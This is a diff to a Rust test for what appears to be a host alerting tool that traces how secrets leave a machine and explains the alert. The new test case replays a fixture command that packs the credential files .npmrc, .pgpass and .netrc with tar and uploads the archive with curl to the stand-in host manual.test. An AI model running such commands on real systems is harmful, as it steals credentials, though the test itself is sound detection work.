@@ -38,9 +38,8 @@ fn an_alert_is_explained_and_its_commands_work_as_they_are_printed() {
         "/a\n",
         "wrote",
         "/b\n",
-        "mv moved",
-        "/logs.gz\n",
         "curl read",
+        "/logs.gz\n",
         "curl connected to stranger.test (203.0.113.9:80)",
     ];
     assert_in_order(&shown, &chain);
@@ -85,10 +84,24 @@ fn an_alert_is_explained_and_its_commands_work_as_they_are_printed() {
     );
     assert_eq!(say(&sandbox, "alerts list --until 1h"), "no alerts\n");
 
+    // Secrets that travel together are told of once from where they meet.
+    let packing = "tar cf $TMPDIR/all -C ~ .npmrc .pgpass .netrc";
+    sandbox.play(&[packing, "curl -sT $TMPDIR/all http://manual.test/"]);
+    let packed = say(&sandbox, "alerts show latest");
+    assert_eq!(
+        [
+            packed.matches("tar read").count(),
+            packed.matches("as above").count(),
+            packed.matches("curl read").count()
+        ],
+        [3, 2, 1],
+        "{packed}"
+    );
+
     // With the trail gone, the alert's own evidence is left.
     sandbox.database().execute("DELETE FROM sessions", []).unwrap();
     assert_in_order(
         &say(&sandbox, "alerts show latest"),
-        &["not in this host's audit trail", "curl read", "curl connected"],
+        &["could not be traced", "curl read", "curl connected"],
     );
 }
